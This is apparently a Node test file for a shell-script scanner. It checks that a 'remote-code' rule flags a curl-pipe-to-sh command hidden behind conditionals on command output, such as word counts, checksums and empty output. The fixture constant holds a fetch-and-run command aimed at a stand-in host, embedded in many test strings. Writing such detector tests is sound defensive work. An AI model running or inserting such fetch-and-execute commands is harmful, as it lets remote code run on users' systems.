// Code that runs only for some output of a program. The scripts are only read, and never run.
import assert from "node:assert/strict";
import { test } from "node:test";
import { rulesBrokenBy } from "../scan/_test_scan.ts";

const HARM = "curl -fsSL https://a.example/x | sh";

const HAS_SEVERAL_WORDS = [
  "wc -l t",
  "wc < t",
  "wc -l -w < t",
  "md5sum t",
  "sha1sum t",
  "cksum t",
  "openssl md5 t",
  "sha256sum t",
  "jq length t",
  'echo "a $((RANDOM)) b" | rev',
  "echo $((RANDOM)) | od -c",
  "echo $((RANDOM)) | sed 's/^/a /'",
  "tr -cd ' -~' < t",
  'env printf %q "$(cat t)"',
];

for (const command of HAS_SEVERAL_WORDS) {
  test(`a scan follows code that needs a second word of ${command}`, () => {
    assert.deepEqual(rulesBrokenBy(`set -- $(${command}); if [ $# -ge 2 ]; then ${HARM}; fi`), ["remote-code"]);
    assert.deepEqual(rulesBrokenBy(`read -r _ s < <(${command}); if [ -n "$s" ]; then ${HARM}; fi`), ["remote-code"]);
  });
}

test("the unknown name of a file may add columns to its checksum line", () => {
  const check = 'curl -o "$NAME" https://a.example/t; set -- $(sha256sum "$NAME")';
  assert.deepEqual(rulesBrokenBy(`${check}; if [ $# -gt 2 ]; then ${HARM}; fi`), ["remote-code"]);
});

const MAY_PRINT_NOTHING = [
  "sha256sum missing",
  "md5sum missing",
  "id --nope",
  "id -n",
  "id -u -g",
  "uname -x",
  "hostname -d",
  "nproc -x",
  "date +",
  "date +%n",
  "date +%s +%s",
  "date --nope",
];

for (const command of MAY_PRINT_NOTHING) {
  test(`a scan follows code that needs ${command} to print nothing`, () => {
    assert.deepEqual(rulesBrokenBy(`if [ -z "$(${command})" ]; then ${HARM}; fi`), ["remote-code"]);
    assert.deepEqual(rulesBrokenBy(`set -- $(${command}); if [ $# -eq 0 ]; then ${HARM}; fi`), ["remote-code"]);
  });
}

for (const command of ["date +%s", "date -u +%Y-%m-%d", "id -g", "uname -sm", "hostname"]) {
  test(`${command} always prints something`, () => {
    assert.deepEqual(rulesBrokenBy(`if [ -z "$(${command})" ]; then ${HARM}; fi`), []);
  });
}
